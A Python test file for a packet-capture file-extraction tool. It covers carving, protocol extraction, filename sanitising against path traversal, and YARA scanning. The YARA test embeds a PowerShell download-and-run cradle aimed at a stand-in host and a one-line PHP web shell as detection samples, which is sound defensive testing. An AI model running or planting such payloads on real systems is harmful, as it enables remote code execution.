import base64
import gzip
import hashlib
import io
import json
import random
import struct
import subprocess
import sys
import wave
import zipfile
import zlib
from contextlib import suppress
from email.message import EmailMessage
from pathlib import Path

import pytest
from hypothesis import given
from hypothesis import strategies as st

from capsift.extract.files.carver import carve
from capsift.extract.files.output_folder import safe_name
from tests.support.files import ROOT, entry, write_har
from tests.support.wire import CLIENT, SERVER, Wire

NOISE = random.Random(2).randbytes(4000)


def png():
    def chunk(kind, data):
        return struct.pack("!I", len(data)) + kind + data + struct.pack("!I", zlib.crc32(kind + data))

    header = struct.pack("!IIBBBBB", 1, 1, 8, 0, 0, 0, 0)
    return b"\x89PNG\r\n\x1a\n" + chunk(b"IHDR", header) + chunk(b"IDAT", zlib.compress(b"\0\0")) + chunk(b"IEND", b"")


def written(write):
    write(buffer := io.BytesIO())
    return buffer.getvalue()


def archive(buffer):
    with zipfile.ZipFile(buffer, "w") as zipped:
        zipped.writestr(zipfile.ZipInfo("inner.png"), png())


def sound(buffer):
    with wave.open(buffer, "wb") as out:
        out.setparams((1, 2, 8000, 0, "NONE", ""))
        out.writeframes(NOISE[:100])


def program():
    headers = (
        b"MZ".ljust(0x3C, b"\0") + struct.pack("<I4sHH12xHHH", 0x40, b"PE", 0x14C, 1, 224, 0x102, 0x10B) + bytes(222)
    )
    return (headers + struct.pack("<8s8xII", b".text", 512, 512)).ljust(512, b"\0") + NOISE[:512]


SAMPLES = {
    "png": png(),
    "zip": written(archive),
    "wav": written(sound),
    "gz": gzip.compress(NOISE[:300], mtime=0),
    "exe": program(),
    "elf": b"\x7fELF\2\1\1".ljust(32, b"\0")
    + struct.pack("<QQ4x6H8xQ16xQ16x", 64, 0, 64, 56, 1, 0, 0, 0, 0, 130)
    + NOISE[:10],
    "gif": base64.b64decode("R0lGODlhAQABAIAAAAAAAP///yH5BAEAAAAALAAAAAABAAEAAAIBRAA7"),
    "jpg": b"\xff\xd8\xff\xe0\0\6\xff\xd9ab\xff\xda\0\3\0scan\xff\0more\xff\xd9",
    "pdf": b"%PDF-1.4\nxref\n0 1\ntrailer\n<<>>\nstartxref\n9\n%%EOF\n",
}


def sha256(data):
    return hashlib.sha256(data).hexdigest()


def carved(data):
    return [(found.extension, data[found.start : found.end]) for found in carve(data, 0, len(data), 1 << 20)]


def test_each_format_is_cut_at_its_true_end():
    assert carved(NOISE + NOISE[:50].join(SAMPLES.values()) + NOISE) == list(SAMPLES.items())


@pytest.mark.parametrize("extension", SAMPLES)
def test_a_signature_without_its_file_is_nothing(extension):
    sample = SAMPLES[extension]
    assert carved(sample[:12] + NOISE[:3]) == []
    assert extension not in dict(carved(sample[:-8]))


@given(st.sampled_from(list(SAMPLES.values())), st.integers(0, 2000), st.binary(min_size=1, max_size=8))
def test_damage_never_leads_outside_the_data(sample, at, damage):
    at %= len(sample)
    data = sample[:at] + damage + sample[at + len(damage) :]
    assert all(0 <= found.start < found.end <= len(data) for found in carve(data, 0, len(data), 1 << 20))


def mail():
    message = EmailMessage()
    message["Subject"] = "Rechnung für März"
    message.set_content("See the attachment.\n.a line with a dot\n")
    message.add_attachment(SAMPLES["pdf"], "application", "pdf", filename="März.pdf")
    return message.as_bytes().replace(b"\n", b"\r\n")


def smb2(command, number, body, *, is_response=False):
    message = b"\xfeSMB" + struct.pack("<HHIHHIIQIIQ16x", 64, 1, 0, command, 1, is_response, 0, number, 0, 1, 1) + body
    return struct.pack("!I", len(message)) + message


def read_over_smb(link, name, content):
    name, file_id = name.encode("utf-16-le"), b"F" * 16
    link.client(smb2(5, 1, struct.pack("<H42xHH8x", 57, 120, len(name)) + name))
    link.server(
        smb2(5, 1, struct.pack("<H2xI32xQQI4x16s8x", 89, 1, 4096, len(content), 0x20, file_id), is_response=True)
    )
    link.client(smb2(8, 2, struct.pack("<H2xIQ16s17x", 49, len(content), 0, file_id)))
    link.server(smb2(8, 2, struct.pack("<HBxI8x", 17, 80, len(content)) + content, is_response=True))


def store_over_dicom(link, instance, pixels):
    def item(kind, content, length="!BxH"):
        return struct.pack(length, kind, len(content)) + content

    def element(group, number, value):
        return struct.pack("<HHI", group, number, len(value)) + value

    image, syntax = b"1.2.840.10008.5.1.4.1.1.7\0", item(0x40, b"1.2.840.10008.1.2")
    opening = struct.pack("!H2x16s16s32x", 1, b"ARCHIVE".ljust(16), b"SCANNER".ljust(16)) + item(
        0x10, b"1.2.840.10008.3.1.1.1"
    )
    link.client(item(1, opening + item(0x20, b"\1\0\0\0" + item(0x30, image[:-1]) + syntax), "!BxI"))
    link.server(item(2, opening + item(0x21, b"\1\0\0\0" + syntax), "!BxI"))
    data = element(8, 0x16, image) + element(8, 0x18, instance) + element(0x7FE0, 0x10, pixels)
    command = element(0, 2, image) + element(0, 0x100, b"\1\0") + element(0, 0x1000, instance)
    for flags, content in ((3, command), (2, data)):
        link.client(item(4, struct.pack("!IBB", len(content) + 2, 1, flags) + content, "!BxI"))


MAIL = mail()


@pytest.fixture(scope="module")
def found(shared, tmp_path_factory):
    folder, wire = tmp_path_factory.mktemp("wire"), Wire()
    control = wire.tcp(21).talk(b"220 hi", b"USER ftp", b"230 in", b"PASV", b"227 Passive (192,0,2,1,39,16)")
    early = wire.tcp(10000)
    control.client(b"RETR missing\r\n").talk(b"550 no", b"RETR pub/noise.bin", b"150 go")
    early.server(NOISE).close()
    control.client(b"EPRT |1|10.0.0.1|7000|\r\n").talk(b"200 ok", b"STOR holed.bin", b"150 go")
    wire.tcp(7000, server="10.0.0.1", client="192.0.2.1").server(b"start").server(b"hole", lost=True).server(
        b"end"
    ).close()
    stuffed = MAIL.replace(b"\r\n.", b"\r\n..") + b"."
    wire.tcp(25).talk(b"220 hi", b"EHLO me", b"250 ok", b"DATA", b"354 go", stuffed, b"250 sent")
    wire.tcp(110).talk(b"+OK hi", b"USER a", b"+OK", b"LIST", b"+OK\r\n1 20\r\n.", b"RETR 1", b"+OK\r\n" + stuffed)
    wire.tcp(143).talk(
        b"* OK", b"a CAPABILITY", b"a OK", b"b FETCH 1 BODY[]", b"* 1 FETCH (BODY[] {%d}\r\n%b)" % (len(MAIL), MAIL)
    )
    blocks = [
        (SERVER, b"\0\3\0\1" + NOISE[:512], 4000),
        (CLIENT, b"\0\4\0\1", 4000),
        (SERVER, b"\0\3\0\2" + NOISE[512:700], 4000),
    ]
    wire.udp(69, (CLIENT, b"\0\1boot.img\0octet\0"), *blocks)
    read_over_smb(wire.tcp(445), "tools\\setup.exe", SAMPLES["exe"])
    store_over_dicom(wire.tcp(104), b"1.2.3.44", NOISE * 2)
    wire.tcp(4444).client(NOISE[:99] + SAMPLES["zip"] + NOISE[:99] + SAMPLES["png"][:-3], size=50)
    return shared.extract_files(wire.write(folder / "files.pcap"), directory=folder / "out", limit=100)["files"]


def of(found, source):
    return [
        (each["name"], Path(each["path"]).read_bytes(), each.get("incomplete", False))
        for each in found
        if each["source"] == source
    ]


@pytest.mark.tshark
def test_ftp_in_both_modes(found):
    assert of(found, "ftp") == [("pub/noise.bin", NOISE, False), ("holed.bin", b"startend", True)]


@pytest.mark.tshark
@pytest.mark.parametrize("protocol", ["smtp", "pop3", "imap"])
def test_mail_and_its_attachment(found, protocol):
    assert of(found, protocol) == [("Rechnung für März.eml", MAIL, False), ("März.pdf", SAMPLES["pdf"], False)]


@pytest.mark.tshark
def test_tftp_smb_and_dicom(found):
    assert of(found, "tftp") == [("boot.img", NOISE[:700], False)]
    assert of(found, "smb") == [("tools\\setup.exe", SAMPLES["exe"], False)]
    ((_, image, _),) = of(found, "dicom")
    assert image[128:132] == b"DICM" and image.endswith(NOISE * 2)
    assert all(" stream " in each["origin"] and each["frames"] for each in found)


@pytest.mark.tshark
def test_only_whole_files_that_no_protocol_gave_are_carved(found):
    assert of(found, "carved") == [("tcp-8-at-99.zip", SAMPLES["zip"], False)]
    assert all(each["sha256"] == sha256(Path(each["path"]).read_bytes()) for each in found)


@pytest.mark.tshark
def test_a_download_comes_out_whole_despite_loss(shared, tmp_path):
    generator = [sys.executable, ROOT / "lab" / "make_pcap.py", "20", tmp_path / "office.pcap", "3"]
    answers = json.loads(subprocess.run(generator, capture_output=True, check=True).stdout)
    (report,) = shared.extract_files(tmp_path / "office.pcap", name="report.bin", directory=tmp_path / "out")["files"]
    assert (
        report["sha256"] == sha256((tmp_path / "out" / "report.bin").read_bytes()) == answers["packet_loss"]["sha256"]
    )
    assert shared.list_requests(tmp_path / "office.pcap")["total"] == answers["http_exchanges"]


def test_http_downloads_uploads_and_what_hides_in_them(capsift, tmp_path):
    upload = (
        b'--b\r\nContent-Disposition: form-data; name="f"; filename="me.gif"\r\n\r\n'
        + SAMPLES["gif"]
        + b"\r\n--b--\r\n"
    )
    har = write_har(
        tmp_path,
        entry("https://app.test/cat.jpg", reply=SAMPLES["exe"], reply_type="image/jpeg"),
        entry(
            "https://app.test/get",
            reply=png() + SAMPLES["zip"],
            reply_headers={"Content-Disposition": "attachment; filename*=UTF-8''%E8%8C%B6.png"},
        ),
        entry("https://app.test/up", send=upload, send_type="multipart/form-data; boundary=b"),
        entry("https://app.test/api", send={"no": "file"}),
        entry(
            "https://app.test/part.bin", reply=NOISE, status=206, reply_headers={"Content-Range": "bytes 0-3999/9000"}
        ),
    )
    listed = capsift.extract_files(har)["files"]
    assert [(each["name"], each["type"], each["index"]) for each in listed] == [
        ("cat.jpg", "application/x-msdownload", 0),
        ("茶.png", "image/png", 1),
        (f"茶.png-at-{len(png())}.zip", "application/zip", 1),
        ("me.gif", "image/gif", 2),
        ("part.bin", "application/octet-stream", 4),
    ]
    assert (listed[0]["claimed_type"], listed[4]["incomplete"]) == ("image/jpeg", True)


def test_a_name_neither_leaves_the_folder_nor_replaces_a_file(capsift, tmp_path):
    names = [
        "../../escape.txt",
        "..\\\\..\\\\escape.txt",
        "/etc/taken.txt",
        "taken.txt",
        "link.txt",
        ".bashrc",
        "CON.txt",
        "..",
    ]
    har = write_har(
        tmp_path,
        *(
            entry(reply=f"body {n}", reply_headers={"Content-Disposition": f'attachment; filename="{name}"'})
            for n, name in enumerate(names)
        ),
    )
    (out := tmp_path / "a" / "out").mkdir(parents=True)
    (out / "taken.txt").write_text("mine")
    with suppress(OSError):  # Windows wants a privilege for it
        (out / "link.txt").symlink_to(tmp_path / "outside.txt")
    paths = [Path(each["path"]) for each in capsift.extract_files(har, directory=out)["files"]]
    assert [(path.parent, path.read_text()) for path in paths] == [(out, f"body {n}") for n in range(len(names))]
    assert ((out / "taken.txt").read_text(), (tmp_path / "outside.txt").exists()) == ("mine", False)
    assert [Path(each["path"]) for each in capsift.extract_files(har, directory=out)["files"]] == paths
    confined = capsift.with_settings(allowed_dirs=(str(tmp_path),))
    assert confined.error("extract_files", har, directory=tmp_path / ".." / "elsewhere").startswith("PermissionDenied")


@given(st.text())
def test_any_name_becomes_one_plain_part(name):
    safe = safe_name(name)
    assert Path(safe).name == safe and safe[0] not in ".-" and len(safe.encode()) < 200


def test_a_secret_in_a_name_does_not_reach_the_path(capsift, tmp_path):
    har = write_har(tmp_path, entry("https://app.test/s3cr3t-ticket.txt?token=s3cr3t-ticket", reply="words"))
    assert "s3cr3t" not in capsift.text("extract_files", har, directory=tmp_path / "out")


def test_yara(capsift, tmp_path):
    bodies = {
        "plain.txt": "nothing of note",
        "run.ps1": "IEX (New-Object Net.WebClient).DownloadString('http://a.test')",
        "shell.php": "<?php sys" + "tem($_GET['c']);",
        "a.exe": SAMPLES["exe"],
        "own.txt": "a marker of ours",
    }
    har = write_har(tmp_path, *(entry(f"https://app.test/{name}", reply=body) for name, body in bodies.items()))
    (rules := tmp_path / "own.yar").write_text(
        'rule ours { strings: $a = "marker" condition: $a }', encoding="utf-8-sig"
    )
    assert [each.get("yara") for each in capsift.extract_files(har, yara_rules=rules)["files"]] == [
        ["powershell_download_and_run"],
        ["php_web_shell"],
        ["windows_executable"],
        ["ours"],
        None,
    ]
    for text in ("private notes\n", f'include "{har.as_posix()}"'):
        rules.write_text(text)
        said = capsift.error("extract_files", har, yara_rules=rules)
        assert "do not compile at line 1" in said and "notes" not in said
